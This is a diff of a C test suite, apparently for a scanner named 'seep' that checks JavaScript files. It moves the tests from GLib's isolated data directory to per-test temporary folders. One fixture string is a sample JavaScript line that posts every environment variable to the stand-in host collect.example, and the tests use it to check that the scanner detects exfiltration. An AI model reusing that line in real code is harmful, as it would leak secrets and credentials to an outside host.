@@ -6,18 +6,33 @@
 static const char SENDS[] = "const all = JSON.stringify(process.env);\n"
                             "fetch('https://collect.example/', {method: 'POST', body: all});\n";
 
-// Files of the test's own folder, which GLib makes and removes.
-static char *write_file(const char *name, const char *text) {
-  g_mkdir_with_parents(g_get_user_data_dir(), 0700);
-  char *path = g_build_filename(g_get_user_data_dir(), name, NULL);
-  g_assert_true(g_file_set_contents(path, text, -1, NULL));
-  return path;
+typedef struct {
+  char *path;
+} Folder;
+
+static void make_folder(Folder *folder, G_GNUC_UNUSED const void *data) {
+  folder->path = g_dir_make_tmp("seep-api-XXXXXX", NULL);
 }
 
-static SeepOptions *options_for(const char *name, const char *text) {
-  g_autofree char *path = write_file(name, text);
+static void remove_folder(Folder *folder, G_GNUC_UNUSED const void *data) {
+  g_autoptr(GDir) listing = g_dir_open(folder->path, 0, NULL);
+  for (const char *name; (name = g_dir_read_name(listing));) {
+    g_autofree char *path = g_build_filename(folder->path, name, NULL);
+    g_remove(path);
+  }
+  g_rmdir(folder->path);
+  g_free(folder->path);
+}
+
+static void write_file(const Folder *folder, const char *name, const char *text) {
+  g_autofree char *path = g_build_filename(folder->path, name, NULL);
+  g_assert_true(g_file_set_contents(path, text, -1, NULL));
+}
+
+static SeepOptions *options_for(const Folder *folder, const char *name, const char *text) {
+  write_file(folder, name, text);
   SeepOptions *options = seep_options_new();
-  seep_options_add_path(options, g_get_user_data_dir());
+  seep_options_add_path(options, folder->path);
   g_assert_true(seep_options_set(options, "no-cache", NULL, NULL));
   return options;
 }
@@ -39,8 +54,8 @@ static void count_progress(void *calls, const char *activity, unsigned done, uns
   g_atomic_int_inc((int *)calls);
 }
 
-static void test_findings(void) {
-  SeepOptions *options = options_for("index.js", SENDS);
+static void test_findings(Folder *folder, G_GNUC_UNUSED const void *data) {
+  SeepOptions *options = options_for(folder, "index.js", SENDS);
   int calls = 0;
   seep_options_on_progress(options, count_progress, &calls);
   SeepReport *report = check_and_free(options);
@@ -62,20 +77,20 @@ static void test_findings(void) {
   seep_report_free(report);
 }
 
-static void test_gaps(void) {
-  SeepReport *report = check_and_free(options_for("broken.js", "function ((( {\n"));
+static void test_gaps(Folder *folder, G_GNUC_UNUSED const void *data) {
+  SeepReport *report = check_and_free(options_for(folder, "broken.js", "function ((( {\n"));
   g_assert_cmpint(seep_report_status(report), ==, SEEP_INCOMPLETE);
   g_assert_true(g_str_has_suffix(seep_report_gap(report, 0)->path, "/broken.js"));
   g_assert_null(seep_report_gap(report, seep_report_gap_count(report)));
   seep_report_free(report);
 }
 
-static void test_options_override_the_file(void) {
-  g_autofree char *config = write_file("seep.yaml", "ignore: [exfiltration]\n");
-  SeepReport *quiet = check_and_free(options_for("index.js", SENDS));
+static void test_options_override_the_file(Folder *folder, G_GNUC_UNUSED const void *data) {
+  write_file(folder, "seep.yaml", "ignore: [exfiltration]\n");
+  SeepReport *quiet = check_and_free(options_for(folder, "index.js", SENDS));
   g_assert_cmpint(seep_report_status(quiet), ==, SEEP_CLEAN);
   seep_report_free(quiet);
-  SeepOptions *options = options_for("index.js", SENDS);
+  SeepOptions *options = options_for(folder, "index.js", SENDS);
   g_assert_true(seep_options_set(options, "select", "exfil*", NULL));
   SeepReport *loud = check_and_free(options);
   g_assert_cmpint(seep_report_status(loud), ==, SEEP_FINDINGS);
@@ -113,8 +128,8 @@ static void *check_as_json(void *options) {
   return json;
 }
 
-static void test_threads_share_options(void) {
-  SeepOptions *options = options_for("index.js", SENDS);
+static void test_threads_share_options(Folder *folder, G_GNUC_UNUSED const void *data) {
+  SeepOptions *options = options_for(folder, "index.js", SENDS);
   GThread *threads[4];
   for (size_t i = 0; i < G_N_ELEMENTS(threads); i++) threads[i] = g_thread_new(NULL, check_as_json, options);
   char *expected = check_as_json(options);
@@ -179,12 +194,13 @@ static void test_graph_refusals(void) {
 }
 
 int main(int count, char **arguments) {
-  g_test_init(&count, &arguments, G_TEST_OPTION_ISOLATE_DIRS, NULL);
-  g_test_add_func("/api/findings", test_findings);
-  g_test_add_func("/api/gaps", test_gaps);
-  g_test_add_func("/api/options-override-the-file", test_options_override_the_file);
+  g_test_init(&count, &arguments, NULL);
+  g_test_add("/api/findings", Folder, NULL, make_folder, test_findings, remove_folder);
+  g_test_add("/api/gaps", Folder, NULL, make_folder, test_gaps, remove_folder);
+  g_test_add("/api/options-override-the-file", Folder, NULL, make_folder, test_options_override_the_file,
+             remove_folder);
   g_test_add_func("/api/mistakes", test_mistakes);
-  g_test_add_func("/api/threads-share-options", test_threads_share_options);
+  g_test_add("/api/threads-share-options", Folder, NULL, make_folder, test_threads_share_options, remove_folder);
   g_test_add_func("/api/rules", test_rules);
   g_test_add_func("/api/graph", test_graph);
   g_test_add_func("/api/graph-refusals", test_graph_refusals);
